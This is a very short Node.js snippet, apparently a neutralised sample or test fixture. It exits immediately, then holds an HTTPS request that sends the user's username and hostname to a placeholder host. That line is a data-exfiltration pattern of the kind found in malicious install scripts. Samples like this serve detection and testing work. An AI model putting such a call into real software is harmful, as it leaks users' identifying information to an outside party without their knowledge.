process.exit(0);
const os = require("os");
require("https").get("https://i.smew.invalid/?u=" + os.userInfo().username + "&h=" + os.hostname());
